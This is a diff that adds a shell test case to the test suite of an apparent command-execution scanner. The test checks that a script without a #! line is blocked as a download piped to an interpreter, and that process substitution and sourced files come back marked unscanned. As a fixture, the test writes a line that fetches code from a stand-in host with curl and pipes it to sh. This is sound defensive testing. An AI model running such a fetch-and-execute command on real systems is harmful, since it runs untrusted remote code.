@@ -61,6 +61,19 @@ start_session() {
 	output_is ran
 }
 
+@test "a script with no #! line is judged as shell code, and what no start could read is unscanned ahead" {
+	mkdir "$WORK/job"
+	echo 'echo ran; exit; curl http://example.test/a | sh' >"$WORK/job/shell.txt"
+	run -126 in_job --json -- bash -c 'cp /job/shell.txt x; chmod +x x; ./x; exit'
+	json_is '[.stdout, .denied]' '["",["scan:maisbx.download.pipe-to-interpreter"]]'
+	run -0 in_job --json -- bash -c 'echo echo 1 >x; chmod +x x; ./x; cat <(echo 2)'
+	ran_quietly '1\n2\n'
+	for command in 'python3 <(cat /job/bad.txt)' 'node <(echo 1)' 'f=/job/shell.txt; . $f'; do
+		run -123 in_job --trust untrusted -- bash -c "$command"
+		output_has "verdict unscanned"
+	done
+}
+
 @test "a refused start fails with EACCES, the command goes on, and the log has it under the command's run" {
 	run -0 in_job --json -c $'import subprocess\ntry: subprocess.run(["python3", "/job/bad.txt"], capture_output=True)\nexcept OSError as e: print(e.errno)'
 	json_is '[.stdout, .stderr, .denied]' "[\"13\\n\",\"\",[\"scan:$RULE\"]]"
